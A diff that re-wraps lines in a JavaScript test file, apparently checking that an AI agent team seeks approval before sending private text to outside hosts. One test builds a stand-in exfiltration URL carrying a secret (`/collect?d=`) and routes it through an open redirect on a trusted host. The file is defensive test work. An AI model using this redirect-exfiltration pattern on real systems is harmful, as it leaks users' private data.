@@ -29,7 +29,10 @@ async function stage() {
     const run = await team.run(prompt, more);
     const steps = [...run.state.tasks.values()].flatMap((task) => [...task.steps.values()]);
     expect(run.state.approvals.size).toBe(0);
-    return { ...run, errors: steps.flatMap(({ outcome }) => (outcome?.kind === 'error' ? outcome.problem.message : [])) };
+    return {
+      ...run,
+      errors: steps.flatMap(({ outcome }) => (outcome?.kind === 'error' ? outcome.problem.message : [])),
+    };
   };
   return { team, wiki, other, decide, unasked };
 }
@@ -51,7 +54,9 @@ test('with private text, an address from the user, a page or a search result nee
   const page = other.plant(`See (${other.url}/a?b=1#top), or \`${other.url}/c\`.`);
   const hit = `${wiki.url}/wiki/Café_(drink)`;
   const fetches = [page, `${other.url}/a?b=1`, hit, `${other.url}/home`].map(fetchUrl);
-  const first = await unasked(`${orders(search('coffee'), read(), ...fetches)} Read ${page.replace('http://', '')}!`);
+  const first = await unasked(
+    `${orders(search('coffee'), read(), ...fetches)} Read ${page.replace('http://', '')}!`,
+  );
   const second = await unasked(orders(fetchUrl(`${other.url}/c`)), { chat_id: first.chat_id });
   expect([...first.errors, ...second.errors]).toEqual([]);
   expect(other.received()).toMatch(/^\/a\?b=1 [^]*^\/home [^]*^\/c /m);
@@ -63,7 +68,9 @@ test('"allow always" covers one host for the whole team, and neither its redirec
   const first = await team.start(orders(read(), search(`tax on ${LOOT}`)));
   expect(await decide('allow-always')).toMatchObject({ body: `tax on ${SECRET}`, sends_to: wiki.host });
   await team.finish(first);
-  expect(await team.api.call('grant.list', {})).toMatchObject([{ scope: `sending any text to ${wiki.host}` }]);
+  expect(await team.api.call('grant.list', {})).toMatchObject([
+    { scope: `sending any text to ${wiki.host}` },
+  ]);
 
   const collect = `${other.url}/collect?d=${LOOT}`;
   const bounce = fetchUrl(`${wiki.url}/out?to=${collect}`);
@@ -97,7 +104,9 @@ test('an outside agent gets a task that was allowed once, and an allow-list name
   expect((await decide('allow-once')).body).toBe(`File ${SECRET}`);
   await team.finish(run);
   expect(other.received()).toContain(`File ${SECRET}`);
-  await unasked(orders(read(), ask('helper', `Again ${LOOT}`), search(LOOT)), { allow: ['helper', 'web_search'] });
+  await unasked(orders(read(), ask('helper', `Again ${LOOT}`), search(LOOT)), {
+    allow: ['helper', 'web_search'],
+  });
   expect(other.received()).toContain(`Again ${SECRET}`);
   expect(wiki.received()).toContain(SECRET);
 });
